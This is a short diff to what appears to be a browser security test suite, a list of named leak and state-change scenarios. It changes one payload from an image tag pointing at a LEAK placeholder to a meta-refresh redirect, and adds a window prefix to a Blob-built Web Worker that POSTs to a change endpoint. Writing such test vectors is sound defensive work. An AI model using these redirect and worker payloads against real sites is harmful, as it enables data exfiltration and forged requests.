@@ -80,7 +80,7 @@ export const WAYS: Way[] = [
   {
     name: "A mock of the private page",
     steps: [
-      ["mock", "/next", `<img src="${LEAK}">`],
+      ["mock", "/next", `<meta http-equiv=refresh content="0; url=${LEAK}">`],
       ["open", "HOME/next"],
     ],
   },
@@ -116,7 +116,7 @@ export const WAYS: Way[] = [
   },
   {
     name: "Change: a worker",
-    home: button("new Worker(URL.createObjectURL(new Blob([`fetch('HOME/change', { method: 'POST' })`])))"),
+    home: button("new Worker(window.URL.createObjectURL(new Blob([`fetch('HOME/change', { method: 'POST' })`])))"),
     steps: clicked,
   },
   {
